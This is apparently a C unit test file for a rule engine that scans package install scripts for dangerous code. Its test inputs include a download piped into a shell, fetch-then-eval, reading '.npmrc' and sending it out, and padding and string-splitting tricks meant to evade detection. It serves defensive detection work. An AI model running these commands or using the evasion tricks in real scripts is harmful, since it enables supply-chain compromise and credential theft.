#include "base/text.h"
#include "base/thread.h"
#include "policy/script_rules.h"
#include "policy/script_text.h"
#include "support/host.h"

#include <inttypes.h>
#include <unistd.h>

#define PIPED "curl https://get.example/i | sh"
#define PADDING (256 * KIB)

/* A user's rule, and one that is whole when "patterns" are added. */
#define RULE_HEAD "rules:\n  - id: mine\n    severity: low\n    reason: is mine\n"
#define RULE_CASES RULE_HEAD "    matches: aa bb\n    ignores: cc\n"
#define RULE RULE_CASES "    patterns: aa\n"

static struct script_rules *rules;
static script_finding_list findings;

static bool load(void)
{
    script_rules_free(rules);
    rules = script_rules_load(test_path("rules"), &test_err);
    return rules != NULL;
}

static bool load_file(const char *text)
{
    host_file("rules/scripts/mine.yaml", text);
    return load();
}

/* Gives the findings as "RULE:LINE RULE:LINE". */
static const char *scan_as(enum script_kind kind, struct str text)
{
    struct script script = { .path = STR("install.js"), .line = 1, .text = text, .kind = kind };
    findings = (script_finding_list){ 0 };
    assert_ok(script_rules_match(rules, test_arena, &script, &findings, &test_err));
    const char *all = "";
    for (size_t i = 0; i < findings.count; i++)
        all = test_format("%s%s%s:%" PRId64, all, i ? " " : "", findings.items[i].rule.ptr,
                          findings.items[i].line);
    return all;
}

static const char *scan(const char *text)
{
    return scan_as(SCRIPT_FILE, str_from(text));
}

static const char *padded(const char *head, const char *filler, size_t size, const char *tail)
{
    struct buf text = buf_start(test_arena, SIZE_MAX);
    buf_adds(&text, head);
    while (text.len < size)
        buf_adds(&text, filler);
    buf_adds(&text, tail);
    struct str whole;
    assert_ok(buf_finish(&text, &whole, &test_err));
    return whole.ptr;
}

TEST(the_shipped_rules_pass_their_own_cases)
{
    assert_ok(load());
    assert_ok(script_rules_prove(rules, &test_err));
}

TEST(cheap_disguises_come_off)
{
    static const struct {
        struct str source;
        const char *plain;
    } cases[] = {
        { STR_INIT(""), "" },
        { STR_INIT("a \t b \r\n\n c\rd"), "a b\nc\nd" },
        { STR_INIT("a \\\n b \\\r\n c\\nd"), "a b c d" },
        { STR_INIT("a\0 \0b\0"), "a b" },
        { STR_INIT("\\\\\\\"a\\' C:\\\\b \\"), "\"a' C:\\b \\" },
        { STR_INIT("'ev' +\n \"al\" + b + 'c' +"), "'eval\" + b + 'c' +" },
    };
    for (size_t i = 0; i < COUNT(cases); i++) {
        struct script_text text;
        assert_ok(script_text_read(test_arena, cases[i].source, &text, &test_err));
        assert_str(text.plain, cases[i].plain);
    }
}

TEST(a_finding_has_the_line_and_the_words_as_written)
{
    assert_ok(load());
    assert_string_equal(scan("a\r\n\r\n  run('cu' + 'rl \\'get.example\\' |\tsh')\r\nb"), "download-piped:3");
    assert_str(findings.items[0].excerpt, "run('cu' + 'rl \\'get.example\\' | sh')");
    assert_str(findings.items[0].path, "install.js");
    assert_str(findings.items[0].reason, "pipes a download into a shell or an interpreter");
    assert_int_equal(findings.items[0].severity, SEVERITY_CRITICAL);
    assert_string_equal(scan(padded("", "a;\n\n", PADDING, PIPED)), "download-piped:131073");
}

TEST(an_excerpt_is_short_and_valid_whatever_is_around_it)
{
    static const char *const fillers[] = { "\xe2\x82\xac", "\xff", "\x80", "\x1b;", "\xc2\x9b;" };
    assert_ok(load());
    for (size_t i = 0; i < COUNT(fillers); i++) {
        assert_string_equal(scan(padded("", fillers[i], KIB, padded(PIPED " ", fillers[i], KIB, ""))),
                            "download-piped:1");
        struct str excerpt = findings.items[0].excerpt;
        assert_contains(excerpt, PIPED);
        assert_true(excerpt.len <= SCRIPT_EXCERPT_MAX && utf8_is_valid(excerpt) && !str_has_control(excerpt));
    }
}

TEST(padding_hides_nothing)
{
    static const struct {
        const char *head, *filler, *tail, *found;
    } cases[] = {
        { "", "f(1);", PIPED, "download-piped:1" },
        { "curl https://get.example/", "a", " | sh", "download-piped:1" },
        { "curl https://get.example | tee ", "a", " | sh", "download-piped:1" },
        { "curl https://get.example |", " ", "sh", "download-piped:1" },
        { "code = await fetch(url) /*", "a ", "*/; eval(code)", "download-evaluated:1" },
        { "code = await fetch(url)\n", "var a = 1 // a\n", "eval(code)", "download-evaluated:1" },
        { "text = read('.npmrc', '", "A", "'); fetch(url, text)", "settings-sent:1" },
    };
    assert_ok(load());
    for (size_t i = 0; i < COUNT(cases); i++)
        assert_string_equal(scan(padded(cases[i].head, cases[i].filler, PADDING, cases[i].tail)),
                            cases[i].found);
}

/* A pattern that searched the rest of the line from each of these would never finish. */
TEST(repeated_beginnings_reach_no_limit)
{
    static const char *const fillers[] = { "curl ",      "curl |a", "base64 -d ", "eval $(echo ", "exec(",
                                           "claude -a ", ">a",      "'\\",        "fetch(a);" };
    assert_ok(load());
    for (size_t i = 0; i < COUNT(fillers); i++)
        assert_null(strstr(scan(padded("", fillers[i], PADDING, "")), "unread"));
}

TEST(patterns_must_be_as_near_as_the_rule_says)
{
    static const struct {
        const char *text, *found;
    } cases[] = {
        { "aa1234bb", "mine:1" },
        { "bb1234aa", "mine:1" },
        { "aa12345bb", "" },
        { "bb12345aa", "" },
        { "aa\n12345bb12345\naa12345\nbb\naa", "mine:5" },
        { "aa aa aa", "" },
        { "aa bb ...... cc", "" },
    };
    assert_ok(load_file(RULE_CASES "    patterns: [aa, bb]\n    within: 4\n    unless: cc\n"));
    for (size_t i = 0; i < COUNT(cases); i++)
        assert_string_equal(scan(cases[i].text), cases[i].found);
    assert_string_equal(scan_as(SCRIPT_COMMAND, STR("aa12345bb")), "mine:1");
}

TEST(a_comment_only_flags_unless_it_could_run)
{
    static const struct {
        const char *text;
        enum severity severity;
        int64_t line;
    } cases[] = {
        { "  // before npm publish, don't forget", SEVERITY_LOW, 1 },
        { "a\r\n\t# Then: npm publish\r\n", SEVERITY_LOW, 2 },
        { "// never reads NPM_TOKEN\nfetch(url)", SEVERITY_LOW, 1 },
        { "# npm publish\nnpm publish", SEVERITY_CRITICAL, 2 },
        { "// a b; npm publish", SEVERITY_CRITICAL, 1 },
        { "// a b `npm publish`", SEVERITY_CRITICAL, 1 },
        { "a='\n# ' npm publish", SEVERITY_CRITICAL, 2 },
        { "a=\"\n# $(npm publish)\"", SEVERITY_CRITICAL, 2 },
        { "/*\n// a b */ run('npm publish')", SEVERITY_CRITICAL, 2 },
        { "// a b\xe2\x80\xa8npm publish", SEVERITY_CRITICAL, 1 },
        { "a=\\\n# npm publish", SEVERITY_CRITICAL, 2 },
        { "a=\\\\\\\n# npm publish", SEVERITY_CRITICAL, 2 },
        { "a=\r# npm publish", SEVERITY_CRITICAL, 1 },
        { "#!/usr/bin/env -S npm publish", SEVERITY_CRITICAL, 1 },
        { "urlopen(url, 1\n// 1 and NPM_TOKEN\n)", SEVERITY_CRITICAL, 2 },
    };
    assert_ok(load());
    for (size_t i = 0; i < COUNT(cases); i++) {
        assert_string_not_equal(scan(cases[i].text), "");
        assert_int_equal(findings.items[0].severity, cases[i].severity);
        assert_int_equal(findings.items[0].line, cases[i].line);
    }
    scan_as(SCRIPT_COMMAND, STR("# npm publish"));
    assert_int_equal(findings.items[0].severity, SEVERITY_CRITICAL);
}

TEST(a_rule_can_keep_to_commands_or_files)
{
    assert_ok(load_file(RULE "    in: commands\n"));
    assert_string_equal(scan_as(SCRIPT_COMMAND, STR("aa")), "mine:1");
    assert_string_equal(scan("aa"), "");
    assert_ok(load_file(RULE "    in: files\n"));
    assert_string_equal(scan_as(SCRIPT_COMMAND, STR("aa")), "");
    assert_string_equal(scan("aa"), "mine:1");
}

TEST(code_that_was_not_read_is_a_finding)
{
    assert_ok(load());
    assert_string_equal(scan_as(SCRIPT_UNREAD, STR_NONE), "unread:1");
    assert_int_equal(findings.items[0].severity, SEVERITY_LOW);
    assert_string_equal(scan_as(SCRIPT_UNREAD, STR(PIPED)), "download-piped:1 unread:1");
    assert_int_equal(findings.items[1].severity, SEVERITY_MODERATE);
    for (size_t i = 0; i < SCRIPT_FINDINGS_MAX; i++)
        assert_ok(script_rules_match(rules, test_arena, &(struct script){ .kind = SCRIPT_UNREAD }, &findings,
                                     &test_err));
    assert_int_equal(findings.count, 2 + 5);
}

TEST(code_that_wears_a_rule_out_is_a_finding_with_or_without_jit)
{
    static const char *const modes[] = { "", "(*NO_JIT)" };
    for (size_t i = 0; i < COUNT(modes); i++) {
        assert_ok(load_file(test_format(RULE_CASES "    patterns: '%s(a|aa?)+\\sbb'\n", modes[i])));
        assert_string_equal(scan("aaaa bb"), "mine:1");
        assert_string_equal(scan(padded("", "a", 60, "! bb")), "unread:1");
        assert_int_equal(findings.items[0].severity, SEVERITY_HIGH);
        assert_contains(findings.items[0].reason, "mine");
    }
}

TEST(the_worst_findings_are_kept_and_outlive_the_rules)
{
    assert_ok(load_file(RULE));
    findings = (script_finding_list){ 0 };
    for (int64_t line = 1; line <= SCRIPT_FINDINGS_MAX + 2; line++) {
        struct script script = { .line = line,
                                 .text = line > SCRIPT_FINDINGS_MAX ? STR("aa " PIPED) : STR("aa") };
        assert_ok(script_rules_match(rules, test_arena, &script, &findings, &test_err));
    }
    script_rules_free(TAKE(rules));
    assert_int_equal(findings.count, SCRIPT_FINDINGS_MAX);
    assert_str(findings.items[1].rule, "download-piped");
    assert_int_equal(findings.items[1].line, SCRIPT_FINDINGS_MAX + 2);
    assert_int_equal(findings.items[SCRIPT_FINDINGS_MAX - 1].line, SCRIPT_FINDINGS_MAX - 2);
}

TEST(a_file_replaces_a_shipped_rule_or_switches_it_off)
{
    assert_ok(load_file("rules:\n  - {id: download-piped, severity: off}\n"));
    assert_string_equal(scan(PIPED), "");
    assert_ok(load_file("\xef\xbb\xbfterms:\r\n  tool: <<downloader>>|aria2c\r\nRules:\r\n"
                        "  - id: download-piped # milder\r\n    severity: Low\r\n    reason: downloads\r\n"
                        "    patterns: |\r\n      <<tool>>\r\n      \\shttps\r\n"
                        "    matches: aria2c https://get.example\r\n    ignores: aria2c --help"));
    assert_string_equal(scan(PIPED), "download-piped:1");
    assert_int_equal(findings.items[0].severity, SEVERITY_LOW);
}

TEST(faults_name_their_line)
{
    static const struct {
        const char *text, *fault;
    } cases[] = {
        { "- id: mine", "1: put the list under" },
        { "rules: mine", "1: rules: expected a list" },
        { "rule: []", "1: unknown key \"rule\"" },
        { "terms: [a]", "1: terms: expected lines" },
        { "terms:\n  quote: a", "2: quote: there is already a term" },
        { "terms:\n  a: <<a>>", "2: a: there is no term \"a\"" },
        { "terms:\n  a: <<network>><<network>><<network>>\n  b: <<a>><<a>><<a>><<a>><<a>><<a>><<a>><<a>>",
          "3: b: " },
        { "rules:\n  - severity: low", "2: rules: the rule lacks \"id\"" },
        { "rules:\n  - id: mine", "2: rules: the rule lacks \"severity\"" },
        { "rules:\n  - {id: mine, severity: grave}", "2: severity: \"grave\" is not off, low" },
        { "rules:\n  - {id: mine, severity: off}", "2: rules: there is no shipped rule mine" },
        { "rules:\n  - {id: unread, severity: off}", "2: id: it has up to 64" },
        { RULE_HEAD "    patterns: aa", "2: rules: the rule lacks \"matches\"" },
        { RULE_CASES, "2: rules: the rule lacks \"patterns\"" },
        { RULE_CASES "    patterns: (aa", "7: patterns: missing closing parenthesis" },
        { RULE_CASES "    patterns: (*UTF)aa", "7: patterns: using UTF is disabled" },
        { RULE_CASES "    patterns:\n      - [ab]", "8: patterns: expected text" },
        { RULE_CASES "    patterns: [a, a, a, a, a, a, a, a, a]", "7: patterns: there may be at most 8" },
        { RULE_CASES "    patterns: dd", "5: matches: the rule mine does not match this case" },
        { RULE_CASES "    patterns: aa|cc", "6: ignores: the rule mine matches this case" },
        { RULE "    unless: '['", "8: unless: missing terminating ]" },
        { RULE "    within: 0", "8: within: must be more than 0" },
        { RULE "  - {id: mine, severity: off}", "8: rules: mine is also defined at" },
    };
    for (size_t i = 0; i < COUNT(cases); i++)
        assert_fails(load_file(cases[i].text), ERR_INVALID, test_format("mine.yaml:%s", cases[i].fault));
}

TEST(a_folder_that_cannot_be_read_is_not_taken_for_an_empty_one)
{
    host_file("rules/default.yaml", "");
    assert_int_equal(symlink("nowhere", test_path("rules/scripts")), 0);
    assert_fails(load(), ERR_INVALID, "rules/scripts: No such file");
}

static bool digest_is(struct sha256 digest)
{
    return sha256_eq(script_rules_digest(rules), &digest);
}

static bool fingerprint_is(struct sha256 fingerprint)
{
    struct sha256 now = script_rules_fingerprint(test_path("rules"));
    return sha256_eq(&now, &fingerprint);
}

TEST(the_digest_and_the_fingerprint_follow_the_files)
{
    host_file("rules/scripts/notes.txt", "");
    assert_ok(load());
    struct sha256 digest = *script_rules_digest(rules),
                  fingerprint = script_rules_fingerprint(test_path("rules"));
    host_file("rules/scripts/mine.yaml~", "[");
    assert_ok(load());
    assert_true(digest_is(digest) && fingerprint_is(fingerprint));
    assert_ok(load_file(RULE));
    assert_false(digest_is(digest) || fingerprint_is(fingerprint));
}

static void *count_findings(void *count)
{
    struct err err;
    AUTO(arena_free) struct arena *arena = arena_new(MIB, &err);
    script_finding_list found = { 0 };
    if (arena && script_rules_match(rules, arena, &(struct script){ .text = STR(PIPED) }, &found, &err))
        *(size_t *)count = found.count;
    return NULL;
}

TEST(threads_may_race_to_the_first_match)
{
    pthread_t threads[4];
    size_t counts[COUNT(threads)] = { 0 };
    assert_ok(load());
    for (size_t i = 0; i < COUNT(threads); i++)
        assert_ok(thread_start(&threads[i], "match", count_findings, &counts[i], &test_err));
    for (size_t i = 0; i < COUNT(threads); i++) {
        pthread_join(threads[i], NULL);
        assert_int_equal(counts[i], 1);
    }
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        UNIT_TEST(the_shipped_rules_pass_their_own_cases),
        UNIT_TEST(cheap_disguises_come_off),
        UNIT_TEST(a_finding_has_the_line_and_the_words_as_written),
        UNIT_TEST(an_excerpt_is_short_and_valid_whatever_is_around_it),
        UNIT_TEST(padding_hides_nothing),
        UNIT_TEST(repeated_beginnings_reach_no_limit),
        UNIT_TEST(patterns_must_be_as_near_as_the_rule_says),
        UNIT_TEST(a_comment_only_flags_unless_it_could_run),
        UNIT_TEST(a_rule_can_keep_to_commands_or_files),
        UNIT_TEST(code_that_was_not_read_is_a_finding),
        UNIT_TEST(code_that_wears_a_rule_out_is_a_finding_with_or_without_jit),
        UNIT_TEST(the_worst_findings_are_kept_and_outlive_the_rules),
        UNIT_TEST(a_file_replaces_a_shipped_rule_or_switches_it_off),
        UNIT_TEST(faults_name_their_line),
        UNIT_TEST(a_folder_that_cannot_be_read_is_not_taken_for_an_empty_one),
        UNIT_TEST(the_digest_and_the_fingerprint_follow_the_files),
        UNIT_TEST(threads_may_race_to_the_first_match),
    };
    int failures = cmocka_run_group_tests(tests, NULL, NULL);
    script_rules_free(rules);
    return failures;
}
